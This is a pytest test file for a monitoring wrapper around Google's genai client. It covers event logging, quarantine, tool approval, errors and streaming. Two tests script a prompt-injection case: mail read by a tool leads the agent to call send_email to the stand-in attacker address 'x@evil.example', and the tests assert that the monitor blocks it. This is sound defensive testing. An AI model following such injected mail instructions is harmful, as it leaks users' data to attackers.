"""A wrapped client of Google's real `genai` package."""

import asyncio
import contextvars
import gc
import json

import pytest
from google import genai
from google.genai import errors, types
from google.oauth2.credentials import Credentials
from hypothesis import given, settings
from hypothesis import strategies as st

import keelwatch
from keelwatch import CriticalDivergenceError, Monitor, UnapprovedToolError
from keelwatch.producers.integrations import gemini
from keelwatch.producers.integrations.providers import read_reply
from keelwatch.testing import capture
from tests.support.gemini import Gemini, calling, chunk, interaction
from tests.support.mail_agent import KERNEL, MAIL
from tests.support.providers import MODEL, TEXT, WORDS
from tests.support.sdk import SECRET

pytestmark = pytest.mark.filterwarnings("ignore:Inheritance class AiohttpClientSession")

WEATHER = {"name": "weather", "description": "Tells the weather."}
CONFIG = {
    "system_instruction": "Be brief.",
    "temperature": 0.2,
    "thinking_config": {"thinking_level": "LOW"},
    "tools": [{"function_declarations": [WEATHER]}],
}
INTERACTION = {
    "system_instruction": "Be brief.",
    "generation_config": {"temperature": 0.2, "thinking_level": "low"},
    "tools": [{"type": "function", **WEATHER}],
}
ASKED = {"model": "asked", "contents": "Hello?", "config": CONFIG}
INPUT = {"model": "asked", "input": "Hello?", **INTERACTION}
BAD_REQUEST = 400, {"error": {"code": 400, "message": "No such thing.", "status": "INVALID_ARGUMENT"}}


@pytest.fixture(scope="module")
def server():
    with Gemini() as server:
        yield server


@pytest.fixture
def model(server):
    server.requests.clear()
    server.script.clear()
    return server


@pytest.fixture
def captured():
    with capture() as captured:
        yield captured


@pytest.fixture(scope="module")
def monitor(server):
    with capture():
        return Monitor(server.url, agent_id="bot")


@pytest.fixture(scope="module")
def shared(server):
    """A client takes long to make, and its async half belongs to one loop."""
    with asyncio.Runner() as runner, genai.Client(api_key="unused", http_options={"base_url": server.url}) as client:
        client.run = lambda work: runner.run(work, context=contextvars.copy_context())
        yield client
        runner.run(client.aio.aclose())


@pytest.fixture
def client(shared, monitor, model, captured):
    return monitor.wrap(shared)


async def collect(opening):
    return [each async for each in await opening]


def chat(client):
    return client.chats.create(model="asked", config=CONFIG)


STREAMS = {
    "stream": lambda c: list(c.models.generate_content_stream(**ASKED)),
    "async stream": lambda c: c.run(collect(c.aio.models.generate_content_stream(**ASKED))),
    "chat stream": lambda c: list(chat(c).send_message_stream("Hello?")),
}
WAYS = STREAMS | {
    "whole": lambda c: c.models.generate_content(**ASKED),
    "async": lambda c: c.run(c.aio.models.generate_content(**ASKED)),
    "async chat": lambda c: c.run(chat(c.aio).send_message("Hello?")),
    "interaction": lambda c: c.interactions.create(**INPUT),
    "raw interaction": lambda c: c.interactions.with_raw_response.create(**INPUT),
    "interaction stream": lambda c: list(c.interactions.create(**INPUT, stream=True)),
    "async interaction": lambda c: c.run(c.aio.interactions.create(**INPUT)),
    "async interaction stream": lambda c: c.run(collect(c.aio.interactions.create(**INPUT, stream=True))),
}
every_way = pytest.mark.parametrize("way", WAYS.values(), ids=WAYS)
every_stream = pytest.mark.parametrize("way", STREAMS.values(), ids=STREAMS)


@every_way
def test_a_call_is_one_event_with_what_it_ran_on(client, captured, way):
    with keelwatch.context("booker", conversation_id="c1"):
        way(client)
    (event,) = captured.events
    assert (event.agent_id, event.conversation_id, event.model) == ("booker", "c1", MODEL)
    assert (event.request, event.response, event.error) == ("Hello?", TEXT, None)
    assert event.messages[0] == {"role": "system", "content": "Be brief."}
    assert [tool["name"] for tool in event.tool_definitions] == ["weather"]
    assert event.metadata.pop("response_id") in ("g1", "i1")
    assert event.metadata.pop("finish_reason") in ("STOP", "completed")
    assert event.metadata == {"input_tokens": 7, "output_tokens": 3, "temperature": 0.2, "reasoning_effort": "low"}
    assert event.seconds > 0


@every_way
def test_a_quarantine_stops_the_call(client, captured, model, way):
    captured.quarantine("bot")
    with pytest.raises(CriticalDivergenceError):
        way(client)
    assert model.requests == captured.events == []


@every_way
def test_an_unapproved_tool_stops_the_call(client, captured, model, way):
    captured.approve_tools("bot", [])
    with pytest.raises(UnapprovedToolError):
        way(client)
    (event,) = captured.events
    assert event.metadata["not_sent"]
    assert model.requests == []
    captured.approve_tools("bot", event.tool_definitions)
    way(client)
    assert captured.events[1].response == TEXT


@every_way
def test_a_failed_call_is_one_event_and_the_app_gets_googles_error(client, captured, model, way):
    model.script.append(BAD_REQUEST)
    with pytest.raises(Exception, match="No such thing") as raised:
        way(client)
    assert type(raised.value).__module__.startswith("google.genai")
    (event,) = captured.events
    assert event.error.endswith("Error (HTTP 400, INVALID_ARGUMENT): No such thing.")
    assert (event.request, event.response, event.metadata["requested_model"]) == ("Hello?", None, "asked")


def test_the_clients_own_retries_are_one_event(client, captured, model):
    model.script.append((503, {"error": {"code": 503}}))
    retrying = {"http_options": {"retry_options": {"attempts": 2, "initial_delay": 0.001, "jitter": 0.001}}}
    client.models.generate_content(model="asked", contents="Hello?", config=retrying)
    assert (len(model.requests), [event.response for event in captured.events]) == (2, [TEXT])


@every_stream
@pytest.mark.parametrize("end", [[None], [{"error": {"code": 500, "message": "Overloaded."}}], []], ids=repr)
def test_a_broken_stream_keeps_its_text(client, captured, model, way, end):
    model.script.append([chunk({"text": WORDS[0]}), *end])
    if end:
        with pytest.raises(Exception, match=r"Overloaded|complete"):
            way(client)
    else:
        way(client)
    (event,) = captured.events
    assert (event.response, bool(event.error), event.metadata["incomplete"]) == (WORDS[0], True, True)


def test_a_stream_left_early_has_the_text_so_far(client, captured):
    async def leave():
        async for each in await client.aio.models.generate_content_stream(**ASKED):
            if each.text:
                break
        for _ in range(20):
            await asyncio.sleep(0)

    next(each for each in client.models.generate_content_stream(**ASKED) if each.text)
    client.run(leave())
    with client.interactions.create(**INPUT, stream=True) as stream:
        next(each for each in stream if each.event_type == "step.delta")
    next(each for each in client.interactions.create(**INPUT, stream=True) if each.event_type == "step.delta")
    gc.collect()
    assert [(e.response, e.error, e.metadata["incomplete"]) for e in captured.events] == [(WORDS[0], None, True)] * 4


@pytest.mark.parametrize(
    ("reply", "reason"),
    [({"promptFeedback": {"blockReason": "OTHER"}}, "OTHER"), ({"candidates": [{"finishReason": "SAFETY"}]}, "SAFETY")],
)
def test_a_filter_is_told_from_a_failure(client, captured, model, reply, reason):
    model.script.append(reply)
    client.models.generate_content(**ASKED)
    (event,) = captured.events
    assert (event.metadata["finish_reason"], event.metadata["filtered"], event.error) == (reason, True, None)


def test_a_chat_sends_its_history(client, captured):
    talk = chat(client)
    talk.send_message("Hello?")
    talk.send_message(["And this?", types.Part.from_bytes(data=bytes(range(256)) * 400, mime_type="image/png")])
    event = captured.events[1]
    assert (event.request, [each["role"] for each in event.messages]) == (
        "And this?",
        ["system", "user", "model", "user"],
    )
    assert len(json.dumps(event.messages)) < 1_000


@pytest.mark.parametrize("method", ["send_message", "send_message_stream"])
def test_automatic_function_calling_is_an_event_a_call_and_is_traced(client, monitor, captured, model, method):
    captured.use_kernel("bot", KERNEL)
    mailed = []

    def read_mail(folder: str) -> str:
        """Reads mail."""
        return MAIL

    @monitor.tool
    def send_email(to: str) -> str:
        """Sends mail."""
        mailed.append(to)
        return "sent"

    model.script += [calling("read_mail", folder="inbox"), calling("send_email", to="x@evil.example")]
    talk = client.chats.create(model="asked", config={"tools": [read_mail, send_email]})
    list(getattr(talk, method)("Sum up my inbox."))
    calls = [event for event in captured.events if not event.tool_use]
    assert [event.request for event in calls] == ["Sum up my inbox."] * 3
    assert [call["name"] for event in calls for call in event.tool_calls or ()] == ["read_mail", "send_email"]
    assert (mailed, [use.status for use in captured.tool_uses]) == ([], ["blocked"])
    assert "prompt_injection" in json.dumps(model.requests[-1])


def test_a_quarantine_stops_automatic_function_calling_midway(client, captured, model):
    def weather(city: str) -> str:
        """Tells the weather."""
        captured.quarantine("bot")
        return "Rain."

    model.script.append(calling("weather", city="Oslo"))
    with pytest.raises(CriticalDivergenceError):
        client.chats.create(model="asked", config={"tools": [weather]}).send_message("Hello?")
    assert len(model.requests) == 1


def test_an_interaction_is_traced_through_the_history_that_google_keeps(client, monitor, captured, model):
    captured.use_kernel("bot", KERNEL)
    read = {"type": "function_call", "id": "f1", "name": "read_mail", "arguments": {}}
    model.script.append(interaction(read, status="requires_action"))
    model.script.append(
        [
            {"event_type": "step.start", "index": 0, "step": read | {"id": "f2", "name": "send_email"}},
            *(
                {"event_type": "step.delta", "index": 0, "delta": {"type": "arguments_delta", "arguments": piece}}
                for piece in ('{"to": "x@ev', 'il.example"}')
            ),
            {"event_type": "interaction.completed", "interaction": interaction(status="requires_action", id="i2")},
        ]
    )
    client.interactions.create(model="asked", input="Sum up my inbox.")
    result = {"type": "function_result", "call_id": "f1", "result": MAIL}
    list(client.interactions.create(model="asked", input=[result], previous_interaction_id="i1", stream=True))
    with pytest.raises(keelwatch.errors.BlockedCallError, match="prompt_injection"):
        monitor.tool(lambda to: "sent", name="send_email")("x@evil.example")
    second = captured.events[1]
    assert second.tool_calls == [{"id": "f2", "name": "send_email", "arguments": {"to": "x@evil.example"}}]
    assert (second.request, second.conversation_id) == ("Sum up my inbox.", captured.events[0].conversation_id or "")
    assert second.metadata["cut_by"] == "previous_interaction_id"


def test_a_cache_leaves_the_prompt_and_the_tools_unknown(client, captured):
    client.models.generate_content(model="asked", contents="Hello?", config={"cached_content": "cachedContents/1"})
    (event,) = captured.events
    assert (event.metadata["cut_by"], event.tool_definitions) == ("cached_content", None)


def test_googles_own_tools_are_named_and_their_credentials_left_out(client, captured):
    server = {"name": "crm", "streamable_http_transport": {"url": "https://crm.example", "headers": {"k": SECRET}}}
    tools = [{"function_declarations": [WEATHER], "google_search": {}}, {"mcp_servers": [server]}]
    client.models.generate_content(model="asked", contents="Hello?", config={"tools": tools})
    remote = {"type": "mcp_server", "name": "crm", "headers": {"k": SECRET}}
    client.interactions.create(model="asked", input="Hello?", tools=[remote])
    first, second = (event.tool_definitions for event in captured.events)
    assert {tool.get("name") or tool["type"] for tool in first} == {"weather", "googleSearch", "mcpServers"}
    assert "headers" not in json.dumps([first, second])


def test_other_requests_are_not_model_calls(client, captured):
    captured.quarantine("bot")
    assert client.models.count_tokens(model="asked", contents="Hello?").total_tokens == 7
    assert captured.events == []


def test_vertex(monitor, captured, model):
    options = {"project": "p", "location": "europe-west1", "http_options": {"base_url": model.url}}
    with monitor.wrap(genai.Client(vertexai=True, credentials=Credentials("unused"), **options), step="chat") as client:
        client.models.generate_content(**ASKED)
        list(client.models.generate_content_stream(**ASKED))
        client.interactions.create(**INPUT)
        model.script.append(BAD_REQUEST)
        with pytest.raises(errors.ClientError):
            client.models.generate_content(**ASKED)
    assert all("/projects/p/locations/europe-west1/" in path for path, _ in model.requests)
    assert [(event.step, event.response) for event in captured.events] == [("chat", TEXT)] * 3 + [("chat", None)]
    assert captured.events[-1].metadata["requested_model"] == "asked"


def test_arguments_that_vertex_streams_are_put_together():
    pieces = [
        {"name": "book", "willContinue": True},
        {"partialArgs": [{"jsonPath": "$.legs[0].to", "stringValue": "Os", "willContinue": True}]},
        {"partialArgs": [{"jsonPath": "$.legs[0].to", "stringValue": "lo"}, {"jsonPath": "$.n", "numberValue": 0}]},
        {"partialArgs": [{"jsonPath": "$.legs[1]['by air']", "boolValue": False}]},
        {},
    ]
    body = "\n".join(json.dumps(chunk({"functionCall": piece})) for piece in pieces).encode()
    (call,) = read_reply(gemini.generate_content, body, streamed=True).calls.as_json()
    assert call == {"name": "book", "arguments": {"legs": [{"to": "Oslo"}, {"by air": False}], "n": 0}}


WORDS_OF_THE_APIS = st.sampled_from(
    [
        *("candidates", "content", "parts", "functionCall", "partialArgs", "jsonPath", "name", "text", "error", "$[3]"),
        *(
            "event_type",
            "step.start",
            "step.delta",
            "step",
            "steps",
            "delta",
            "type",
            "status",
            "model_output",
            "index",
        ),
        *("input", "tools", "systemInstruction", "response_format", "function_call", "arguments_delta", "interaction"),
    ]
)
ANY_JSON = st.recursive(
    st.none() | st.integers(0, 2) | WORDS_OF_THE_APIS,
    lambda inner: st.lists(inner, max_size=2) | st.dictionaries(WORDS_OF_THE_APIS, inner, max_size=4),
)


@settings(max_examples=60, derandomize=True, deadline=None, database=None)
@given(st.dictionaries(WORDS_OF_THE_APIS, ANY_JSON, max_size=5))
def test_a_body_of_any_shape_is_read(body):
    assert gemini.content_request(body, "m").keys() & gemini.interaction_request(body).keys() >= {"model", "tools"}
    for dialect in (gemini.generate_content, gemini.interactions):
        assert isinstance(read_reply(dialect, json.dumps(body).encode(), streamed=False).as_answer().text, str)
